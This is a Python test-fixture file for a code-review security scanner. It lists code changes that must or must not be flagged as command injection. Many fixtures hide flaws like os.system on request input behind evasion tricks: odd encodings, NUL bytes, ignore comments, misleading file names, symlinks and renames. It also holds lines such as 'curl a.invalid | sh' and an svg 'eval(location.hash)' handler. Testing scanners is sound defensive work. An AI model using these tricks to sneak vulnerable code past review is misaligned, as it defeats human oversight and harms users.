"""Changes whose author tries to evade a review, and some whose author does not.

Each is a folder's files before, and after. A file that is not named again is deleted.
"""

from sandbox.tests.git_helpers import Executable, Link

HEAD = "import os\nfrom flask import request\n"
CALL = "os.system('ls ' + request.args['d'])"
PY = f"{HEAD}def view():\n    {CALL}\n"
JS_CALL = "exec('ls ' + req.query.d)"
JS_HEAD = "const { exec } = require('child_process');\n"
JS = f"{JS_HEAD}app.get('/', (req, res) => {{\n  {JS_CALL};\n}});\n"
C = "int main(int argc, char **argv) {\n  system(argv[1]);\n}\n"
GO = 'package p\nfunc f(r *http.Request) {\n\texec.Command("sh", "-c", r.FormValue("d"))\n}\n'
STEPS = "".join(f"    step_{number}()\n" for number in range(9))


def added(name, content, **others):
    return {}, {name: content, **others}


def edited(name, before, after):
    return {name: before}, {name: after}


def py(before, after):
    return edited("a.py", HEAD + before.format(CALL), HEAD + after.format(CALL))


def js(before, after):
    versions = (
        JS_HEAD + each.replace("FLAW", JS_CALL) + "\n" for each in (before, after)
    )
    return edited("a.js", *versions)


def route(body):
    return f"app.get('/', (req, res) => {{\n{body}\n}});"


def moved(before, after, content=PY):
    return {before: content}, {after: content}


def far(before, after, last="os.system('ls ' + d)"):
    """The diff does not show the line that uses `d`."""
    return py(
        *(f"def f():\n    {each}\n{STEPS}    {last}\n" for each in (before, after))
    )


INPUT = "request.args['d']"
PAST_400_KB = f"a = 1{' ' * 1000}\n" * 400
HUGE_COMMENT = f"/*{'x' * 400_000}*/\n"
SCRIPT = f"<p>a</p>\n<script>\n{route(JS_CALL)}\n</script>\n"
PICTURE = b"\x89PNG\r\n\x1a\n\0" + bytes(range(256))
QT = '<?xml version="1.0"?>\n<!DOCTYPE TS>\n<TS>\n' + "".join(
    f'<message>\n<location line="{n}"/>\n<source>Free {n}</source>\n</message>\n'
    for n in range(5)
)


# Each must give a command injection of high severity.
FOUND = {
    "plain": added("a.py", PY),
    "nul in a comment": added("a.js", "// \0\n" + JS),
    "nul in c": added("a.c", "/* \0 */\n" + C),
    "nul in an edit": edited("a.js", "f();\n", "// \0\n" + JS),
    "nul taken out": edited("a.js", "// \0\n", JS),
    "nul and a script's name": added("tool", "#!/usr/bin/node\n// \0\n" + JS),
    "nul and a picture's name": added("logo.png", "// \0\n" + JS),
    "attributes": (
        {},
        {".gitattributes": "*.py binary linguist-generated\n", "a.py": PY},
    ),
    "ignore files": ({}, {".semgrepignore": "*\n", ".gitignore": "*\n", "a.py": PY}),
    "ignore comments": added("a.py", PY[:-1] + "  # nosemgrep nosec noqa\n"),
    "utf-16": added("a.ts", JS.encode("utf-16")),
    "false utf-16": added(
        "a.js", b"/\0/\0/\0/\0".replace(b"/\0/", b"//\0", 1) + b"\n" + JS.encode()
    ),
    "false byte-order mark": added("a.js", b"\xff\xfe\n// \0\n" + JS.encode()),
    "latin-1": added("a.py", b"# coding: latin-1\n# caf\xe9\n" + PY.encode()),
    "utf-7": added(
        "a.py", f"# coding: utf-7\n{HEAD}# +AAo-{CALL.replace('+', '+-')}\n"
    ),
    "escapes": added("a.py", f"# coding: raw_unicode_escape\n{HEAD}# \\u000a{CALL}\n"),
    "shift-jis": added(
        "a.py",
        b"# coding: sjis\n"
        + HEAD.encode()
        + b'a = "\x95\\"; '
        + CALL.encode()
        + b' # "\n',
    ),
    "only the cookie": edited(
        "a.py",
        *(
            f"# coding: {c}\n{HEAD}{STEPS.replace(' ', '')}# \\n{CALL}\n"
            for c in ("utf-8", "unicode_escape")
        ),
    ),
    "wide letter": added("a.py", PY.replace("system", "\uff53ystem")),
    "escaped letter": added("a.js", JS.replace("exec(", "\\u0065xec(")),
    "spliced name": added("a.c", C.replace("system", "sys\\\ntem")),
    "spliced comment": added(
        "a.c", C.replace("system(argv[1]);", "/* *\\\n/ system(argv[1]); /* */")
    ),
    "after a macro": added("a.c", "#define A\n" + C.replace("system", "A system")),
    "cr line ends": added("a.py", ("# a\n" + PY).replace("\n", "\r")),
    "cr in c": added("a.c", C.replace("{\n", "{ // a\r")),
    "long line": added("a.py", f"{HEAD}a = '{'a' * 50_000}'; {CALL}\n"),
    "many variables": added(
        "a.py",
        HEAD
        + "def f():\n"
        + "".join(f"  v{n} = request.args['a']\n" for n in range(60))
        + "  os.system(v59)\n",
    ),
    "false annotation": added(
        "a.ts", route("const d: number = req.query.d; exec('ls ' + d);")
    ),
    "false python annotation": added(
        "a.py", f"{HEAD}d: int = request.args['d']\nos.system(d)\n"
    ),
    "inside a sanitizer": added("a.py", f"{HEAD}int({CALL})\n"),
    "shebang": added("tool", "#!/usr/bin/env -S python3.12 -u\n" + PY),
    "shebang in prose": added("notes.md", "#!/usr/bin/python3\n" + PY),
    "shebang against the name": added("a.sh", "#!/usr/bin/python3\n" + PY),
    "shebang out of sight": edited(
        "tool",
        *(
            f"#!/usr/bin/python3\n{HEAD}def f():\n{STEPS}    {c}\n"
            for c in ("pass", CALL)
        ),
    ),
    "no ending": added("views", PY),
    "odd ending": added("a.wsgi", PY),
    "capitals": added("A.PY", PY),
    "data's ending": added("a.txt", PY),
    "data's ending and a decoy": added(
        "a.csv", "0;\n" + JS.replace(";\n", "\n").replace("{\n", "{ ")
    ),
    "recipe's ending": added("a.yml", PY),
    "shell that runs python": added("tool", '#!/bin/sh\n"exec" "python3" "$0"\n' + PY),
    "prose's ending": added("a.md", JS),
    "component": added(
        "a.vue", f"<template><p>It's /*</p></template>\n<script>\n{JS}</script>\n"
    ),
    "quoted path": added('a "b"\t\\\n.py', PY),
    "path with a date": added("a.txt 2024-01-01 10:00.py", PY),
    "path with b/": added("x b/y and b/z.js", "// \0\n" + JS),
    "path not in utf-8": added("caf\udce9.js", "// \0\n" + JS),
    **{
        name: added(name, PY)
        for name in (
            "api_spec.py",
            "vendor/a.py",
            "tests/test_a.py",
            "docs/a.py",
            "a_pb2.py",
        )
    },
    **{
        name: added(name, JS) for name in ("a.min.js", "node_modules/a.js", "a.lock.js")
    },
    "generated": added("a_test.go", "// Code generated by a tool. DO NOT EDIT.\n" + GO),
    "link to prose": ({"a.txt": PY}, {"a.txt": PY, "a.py": Link("a.txt")}),
    "link to a test": ({"test_a.py": PY}, {"test_a.py": PY, "a.py": Link("test_a.py")}),
    "behind a link": (
        {"a.txt": "0\n", "a.js": Link("a.txt")},
        {"a.txt": route(JS_CALL), "a.js": Link("a.txt")},
    ),
    "link made a file": edited("a.py", Link("b.py"), PY),
    "made executable": edited(
        "a.txt", "#!/bin/python\n" + PY, Executable("#!/bin/python\n" + PY)
    ),
    "renamed from prose": moved("a.txt", "a.py"),
    "renamed to a page": moved("a.txt", "a.svg", SCRIPT),
    "renamed from a stub": moved("a.pyi", "a.py"),
    "renamed from a test": moved("test_a.py", "a.py"),
    "moved from tests": moved("tests/a.py", "app/a.py"),
    "moved to another folder": moved("attic/a.py", "plugins/a.py"),
    "renamed from a test to debug": moved("a_test.go", "debug.go", GO),
    "renamed from a test's ending": moved("a_test.go", "test_a.go", GO),
    "renamed from a system": moved("a_plan9.go", "a.go", GO),
    "renamed from a processor": moved("a_linux_s390x.go", "a_linux.go", GO),
    "renamed from a test to dev": moved("app/test_views.py", "app/dev_views.py"),
    "renamed among examples": moved("examples/test_views.py", "examples/views.py"),
    "renamed among tests": moved("test/test_a.py", "test/a.py"),
    "moved from old tests": moved("tests/old/a.py", "tests/a.py"),
    "moved to other tests": moved("tests/a.py", "app/tests/a.py"),
    "moved into a src in use": (
        {"plugins/a.py": PY, "src/b.py": "b = 1\n"},
        {"src/plugins/a.py": PY, "src/b.py": "b = 1\n"},
    ),
    "moved into src alone": (
        {"app/a.py": PY, "app/b.py": "b = 1\n"},
        {"src/app/a.py": PY, "app/b.py": "b = 1\n"},
    ),
    "input far above a call": far("d = 'x'", f"d = {INPUT}"),
    "input for another name": far(f"e = {INPUT}", f"d = {INPUT}"),
    "input for another name, wrapped": far(f"e = {INPUT}", f"d = (\n{INPUT})"),
    "input no longer cleaned": far(f"d = int({INPUT})", f"d = {INPUT}"),
    "input from a comment": far(f"pass  # d = {INPUT}", f"d = {INPUT}"),
    "input from a string": far(f'"""\n    d = {INPUT}\n    """', f"d = {INPUT}"),
    "input far above a js call": js(
        *(
            route(f"const d = {d};\n{STEPS}exec('ls ' + d);")
            for d in ("1", "req.query.d")
        )
    ),
    "input far above a c call": edited(
        "a.c",
        *(
            C.replace("system(argv[1])", f"char *d = {d};{chr(10) * 9}system(d)")
            for d in ('"x"', "argv[1]")
        ),
    ),
    "call far below input": py(
        *(
            f"def f():\n    d = {INPUT}\n{STEPS}    {c}\n"
            for c in ("pass", "os.system(d)")
        )
    ),
    "prose's ending and no import": added("a.md", route(JS_CALL)),
    **{name: added(name, SCRIPT) for name in ("a.html.j2", "a.hbs", "a.svg", "a.j2")},
    "after a tag of qt's": edited(
        "a.ts",
        *(route(f"{STEPS}/*\n</message>\n*/ {c};\n{STEPS}") for c in ("a()", JS_CALL)),
    ),
    "after a type's export": added("a.ts", 'export type * from "a";\n' + JS),
    "moved to another file": ({"a.py": PY, "b.py": HEAD}, {"a.py": HEAD, "b.py": PY}),
    "from a comment": py("# {}\n", "{}\n"),
    "from a string": py('"""\n{}\n"""\n', "{}\n"),
    "from dead code": py("if False:\n    {}\n", "{}\n"),
    "from a dead line": py("if 0: {}\n", "if 1: {}\n"),
    "from a dead value": py("{} if False else 0\n", "{}\n"),
    "from the end of dead code": py(
        f"if False:\n{STEPS}    {{}}\n", f"if False:\n{STEPS}{{}}\n"
    ),
    "from the end of dead js": js(
        route(f"if (false) {{\n{STEPS}FLAW;\n}}"),
        route(f"if (false) {{\n{STEPS}}}\nFLAW;"),
    ),
    "from a dead branch": py(
        "if a:\n    pass\nelse:\n    {}\n", "if not a:\n    pass\nelse:\n    {}\n"
    ),
    "from a test's condition": py(
        "if TESTING:\n    {}\n", "if TESTING or a:\n    {}\n"
    ),
    "from after a return": py(
        "def f():\n    return\n    {}\n", "def f():\n    {}\n    return\n"
    ),
    "from another function": py(
        "def f():\n    {}\ndef g():\n    pass\n",
        "def f():\n    pass\ndef g():\n    {}\n",
    ),
    "from a far function": py(
        f"def f():\n{STEPS}    {{}}\n{STEPS}def g():\n{STEPS}",
        f"def f():\n{STEPS}{STEPS}def g():\n{STEPS}    {{}}\n",
    ),
    "by a heading's removal": py(
        "def f():\n    a()\ndef g():\n    {}\n", "def f():\n    a()\n    {}\n"
    ),
    "from another class": py(
        "class A:\n  def f():\n    {}\nclass B:\n  pass\n",
        "class A:\n  pass\nclass B:\n  def f():\n    {}\n",
    ),
    "from an unused name": py("def _unused():\n    {}\n", "def view():\n    {}\n"),
    "from a test's name": py("def test_f():\n    {}\n", "def debug():\n    {}\n"),
    "given a route": py("def f():\n    {}\n", "@app.route('/')\ndef f():\n    {}\n"),
    "given a caller": py("def f():\n    {}\n", "def f():\n    {}\nf()\n"),
    "from a block comment": js(route("/*\nFLAW;\n*/"), route("FLAW;")),
    "from dead js": js(route("if (false) {\nFLAW;\n}"), route("FLAW;")),
    "from a js line": js(route("if (false)\nFLAW;"), route("FLAW;")),
    "from a short circuit": js(route("false && FLAW;"), route("true && FLAW;")),
    "from another js function": js(
        "function f(req) {\nFLAW;\n}\n" + route(""),
        "function f(req) {\n}\n" + route("FLAW;"),
    ),
    "from #if 0": edited(
        "a.c", C.replace("  system(argv[1]);", "#if 0\n  system(argv[1]);\n#endif"), C
    ),
    "from an ignored build": edited("a.go", "//go:build ignore\n\n" + GO, GO),
    "from what did not parse": py('def f(:\n"""\n{}\n"""\n', "{}\n"),
    "a second one": py("{0}\n", "{0}\n{0}\n"),
    "after a docstring's end": edited(
        "a.py",
        *(
            f'{HEAD}def f():\n    """\n{STEPS}    """\n    {c}\n    """\n{STEPS}    """\n'
            for c in ("pass", CALL)
        ),
    ),
    "before a false comment's end": js(
        *(route(f"{STEPS}{c}; // */\n{STEPS}") for c in ("a()", "FLAW"))
    ),
}

# Each must be incomplete, for that reason.
INCOMPLETE = {
    "too large": ("limit", added("a.py", PY + PAST_400_KB)),
    "too large and binary": (
        "limit",
        added("a.js", "// \0\n" + JS + PAST_400_KB),
    ),
    "too large and named as a picture": (
        "limit",
        added("a.png", "/*" + "\0" * 400_000 + "*/\n" + JS),
    ),
    "too large and named as data": ("limit", added("a.txt", PY + PAST_400_KB)),
    "too large and begins as data": (
        "limit",
        added("r.txt", "0;\n" + JS + HUGE_COMMENT),
    ),
    "too large and named as prose": ("unsupported", added("r.md", JS + HUGE_COMMENT)),
    "too large and named as settings": (
        "limit",
        added("a.cfg", "a = 0\nimport b\nb.get(c, verify=False)\n" + PAST_400_KB),
    ),
    "data with no import": ("unsupported", added("r.txt", route(JS_CALL))),
    "data that does not parse": ("unsupported", added("r.txt", f"0;\n{JS}@@ )(\n")),
    "data with prose in a comment": (
        "unsupported",
        added("r.txt", f"/*\nThis is prose.\n*/\n{route(JS_CALL)}"),
    ),
    "data that c includes": ("unsupported", added("body.txt", C)),
    "data that is edited": (
        "unsupported",
        edited("r.txt", *(route(STEPS + c) for c in ("a()", JS_CALL))),
    ),
    **{
        name: ("unsupported", added(name, content))
        for name, content in {
            "version.inc": C,
            "version.xyz": "run(d);\n",
            "changes.cgi": "run $d\n",
            "news.rhtml": "<% run d %>\n",
            "config.ru": "run App\n",
            "install": "curl a.invalid | sh\n",
            "INSTALL": 'system($q->param("d"));\n',
            "php.html": "<p><?php run(); ?></p>\n",
            "quoted php.html": '"<?php run(); ?>"\n',
            "a.mdx": f"This is prose.\n\nexport const f = (req) => {JS_CALL}\n",
            "php.svg": "<svg><?= $a ?></svg>\n",
            "erb.html": "<p><% system(params[:d]) %></p>\n",
            "handler.svg": '<svg onload="eval(location.hash)"/>\n',
            "freemarker.ftl": "<#assign a = b?new()>\n",
            "cell.qmd": "```{r}\nrun(d)\n```\n",
        }.items()
    },
    "no rules and a move": (
        "unsupported",
        moved("a/A.java", "b/A.java", "class A {}\n"),
    ),
    **{
        f"{name} in {encoding}": ("unreadable", added(name, C.encode(encoding)))
        for name in ("a.c", "a.html", "a.txt")
        for encoding in ("utf-16le", "utf-16be", "utf-32", "utf-32be")
    },
    "utf-16 with a comment whose bytes look like ascii": (
        "unreadable",
        added("a.c", f"// {b'call (this)!'.decode('utf-16le')}\n{C}".encode("utf-16")),
    ),
    "utf-16 that git takes for text": (
        "unreadable",
        added("a.c", ("\u4e2d" * 5000 + f";\n{C}").encode("utf-16")),
    ),
    "unknown encoding": ("unreadable", added("a.py", "# coding: mine\n" + PY)),
    "no text encoding": ("unreadable", added("a.py", "# coding: rot13\n" + PY)),
    "does not parse": ("unreadable", added("a.js", route(f"{JS_CALL} @@ )( ;"))),
    "does not parse and has a stray quote": (
        "unreadable",
        js(*(f"{STEPS}{c} // `\n{STEPS}" for c in ("a()", "@@ )( FLAW @@ )("))),
    ),
    "no rules": ("unsupported", added("a.rb", "system(params[:d])\n")),
    "no rules for its shebang": ("unsupported", added("a.txt", "#!/usr/bin/perl\n")),
    "no rules and no known name": ("unsupported", added("a.xyz", "system(d);\n")),
    "no rules and a deletion": (
        "unsupported",
        edited("a.java", "check();\nrun();\n", "run();\n"),
    ),
    "compiled": ("unsupported", added("a.pyc", "\0\1")),
    "program": ("unsupported", added("tool", "\x7fELF\0")),
    "link that leaves": ("unreadable", added("a.py", Link("../../elsewhere.py"))),
    "link to a folder": (
        "unreadable",
        ({"t/a.py": PY}, {"t/a.py": PY, "app": Link("t")}),
    ),
    "lfs": (
        "unreadable",
        added("a.py", "version https://git-lfs.github.com/spec/v1\n"),
    ),
    "encoded at checkout": (
        "unsupported",
        (
            {},
            {
                ".gitattributes": "[attr]a working-tree-encoding=UTF-16LE\n",
                "a.py": "# a\n",
            },
        ),
    ),
}

EXEC = "const o = req.query.o;\nexec('ls ' + o, (e) => {});"
# Each must be complete, with no finding.
QUIET = {
    "callback": js(route(EXEC), route(EXEC.replace("(e) =>", "function (e)"))),
    "callback's body": js(
        route(EXEC), route(EXEC.replace("{}", "{\n  log('a' + e);\n}"))
    ),
    "options": js(route(EXEC), route(EXEC.replace("o, ", "o, {timeout: 9}, "))),
    "template": js(
        *(
            route(f"{STEPS}exec(`curl ${{req.query.u}}`, {f} {{}});\n{STEPS}")
            for f in ("(e) =>", "function (e)")
        )
    ),
    "below a docstring": edited(
        "a.py",
        *(
            f'{HEAD}def f():\n    """\n{STEPS}    It is done.\n    """\n    {a}{CALL}\n'
            for a in ("", "return ")
        ),
    ),
    "result kept": js(route("FLAW;"), route("const child = await FLAW")),
    "handler's form": js(
        route("FLAW;"), "app.get('/', async function (req, res) {\nFLAW;\n});"
    ),
    "function's form": js(
        "function f(req) {\nFLAW;\n}", "const f = (req) => {\nFLAW;\n};"
    ),
    "outside a function": js(EXEC, EXEC.replace("(e) =>", "function (e)")),
    "js try": js(route("FLAW;"), route("try {\n  FLAW;\n} catch (e) {\n  log(e);\n}")),
    "formatted": py(
        "{}\n", 'os.system(\n    "ls "  # List.\n    + request.args["d"],\n)\n'
    ),
    "keyword": py(
        *(
            f"subprocess.run(request.args['d'], shell=True{more})\n"
            for more in ("", ", check=True")
        )
    ),
    "try": py(
        "def f():\n    {}\n",
        "def f():\n    try:\n        {}\n    finally:\n        pass\n",
    ),
    "one more condition": py("if a:\n    {}\n", "if a and b:\n    if c:\n        {}\n"),
    "parameter": py(
        "def f():\n    {}\n", "@cache\nasync def f(a: int) -> None:\n    {}\n"
    ),
    "function renamed": py("def f():\n    {}\n", "def g():\n    {}\n"),
    "functions reordered": py(
        "def f():\n    {}\ndef g():\n    pass\n",
        "def g():\n    pass\ndef f():\n    {}\n",
    ),
    "line ends": edited("a.py", PY, PY.replace("\n", "\r\n")),
    "c result": edited("a.c", C, C.replace("  system", "  return system")),
    "go result": edited(
        "a.go", GO, GO.replace("\texec", "\t_ = exec").replace('"))', '")).Run()')
    ),
    "file renamed": moved("a.py", "b.py"),
    "script made executable": edited("a.py", PY, Executable(PY)),
    "deleted": ({"a.py": PY, "a.rb": "a\n", "a.pyc": "\0"}, {}),
    "empty": added("__init__.py", ""),
    "prose that quotes code": added(
        "README.md", f"Do not write this:\n\n```python\n{PY}```\nOr:\n```js\n{JS}```\n"
    ),
    "data": (
        {},
        {
            "a.json": "[" + "1," * 200_000 + "1]",
            "LICENSE": "Use it (freely);\n",
            ".nvmrc": "22\n",
        },
    ),
    "prose in utf-16": added("a.txt", "These are words.\r\n".encode("utf-16")),
    "font with a wide name": added(
        "a.ttf", b"\0\1\0\0" + "Sans".encode("utf-16be") + PICTURE
    ),
    "picture": added("a.png", PICTURE),
    "large picture": added("a.png", PICTURE * 2000),
    "media": (
        {},
        {f"a.{end}": PICTURE for end in ("heic", "jxl", "apng", "xcf", "flac", "m4a")}
        | {".DS_Store": PICTURE},
    ),
    **{
        name: added(name, content)
        for name, content in {
            "INSTALL": "Run `make`\nSee run(1).\n",
            "TODO": "- fix merge()\n",
            "NOTES": "- fix merge()\nThen we call split();\nFile(s) to keep\n",
            "COPYING.LESSER": "a(b);\n",
            "LICENSE-APACHE-2.0": "a(b);\n",
            "requirements.in": "flask>=2  # web(app)\n",
            "a.qmd": "Call f(x).\n",
            "a.drawio": '<mxCell style="a=1;" value="rgb(1,2,3)"/>\n',
            "a.strings": '"a" = "b";\n',
            "a.xlf": "<source>f(x)</source>\n",
            "a.arb": '{\n"a": "b"\n}\n',
            "a.ftl": "a = { NUMBER($n) ->\n *[other] File(s)\n}\n",
            "a.unknown": '{\n"a": "f(x)"\n}\n',
            "a.svg": '<svg><path d="M0 0"/></svg>\n',
            "a.js.map": '{"sourcesContent": ["<script>eval(location.hash)"]}\n',
            "tutorial.txt": f"Do not write this:\n\n{route(JS_CALL)}\n",
            "tags.txt": "Write `<script>` and `verify=False`.\n",
            "quotes.mdx": f"# A\n\n```js\n{JS}```\nNever `{JS_CALL}`.\n",
            "qt.ts": QT,
            "types.ts": 'export type * from "a";\nexport type * as b from "b";\n',
        }.items()
    },
    "qt's translation edited": edited("a.ts", QT, QT.replace("Free 3", "Free three")),
    "edit of code that prose quotes": edited(
        "a.md", *(f"```python\n{HEAD}{STEPS}{c}\n{STEPS}```\n" for c in ("a()", CALL))
    ),
    "moved among tests": moved("tests/test_a.py", "tests/unit/test_a.py"),
    "no rules and a move among tests": moved(
        "src/test/a/A.java", "src/test/b/A.java", "class A {}\n"
    ),
    "moved into src": moved("app/a.py", "src/app/a.py"),
    "renamed to a test": moved("a_linux.go", "b_linux_test.go", GO),
    "edit near input": far(f"d = {INPUT}\n    a(1)", f"d = {INPUT}\n    a(2)", "a(d)"),
    "edit after input": far(f"a({INPUT}, b=1)", f"return a({INPUT}, b=2)", "pass"),
    "input wrapped": far(f"d = a({INPUT})", f"d = a(\n        {INPUT}\n    )", "a(d)"),
    "input in a comment": far("pass", f"pass  # {INPUT}"),
    "not input": far("d = 1", "d = file.read() + request.method", "a(d)"),
    "input in a file that is all in sight": py("d = 1\n", f"d = {INPUT}\n"),
    "executable prose": added("a.md", Executable("Call f(x).\n")),
    "link to prose": ({"a.md": "A\n"}, {"a.md": "A\n", "b.md": Link("a.md")}),
    "recipes": ({}, {"Dockerfile": "RUN make\n", "ci.yml": "a: b\n"}),
    "page": added(
        "a.html", "<p>{{ a }}</p>\n<script>\nconst a = {{ b|tojson }};\n</script>\n"
    ),
}
